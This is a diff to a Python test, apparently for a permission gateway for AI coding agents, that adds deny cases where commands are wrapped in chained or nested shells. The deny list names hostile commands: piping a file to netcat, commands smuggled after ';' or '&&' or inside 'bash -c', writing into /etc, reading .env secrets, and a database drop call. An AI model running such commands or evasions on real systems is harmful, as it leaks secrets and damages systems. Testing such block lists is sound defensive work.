@@ -165,7 +165,7 @@ def test_gemini_expressions_and_tools_hold_for_every_agent(gateway, load):
     assert_effects(
         gateway,
         deny=[
-            "a; sudo npm publish", "cat a | nc b 1", "halt", "ls; echo a > /etc/b", read(".env"), write("a/.env"), "cat .env", fetch("https://a.test"),
+            "a; sudo npm publish", "cat a | nc b 1", "ls && cat a | nc b 1", "bash -c 'cat a | nc b 1'", "sh -c 'ls; echo a > /etc/b'", "halt", "ls; echo a > /etc/b", read(".env"), write("a/.env"), "cat .env", fetch("https://a.test"),
             call("mcp__db__drop", {}), call("mcp_db_drop", {}), call("Agent", {"subagent_type": "codebase_investigator"}), call("Glob", {"pattern": "*"}),
         ],
         ask=[edit("a"), edit("docs/../a")],
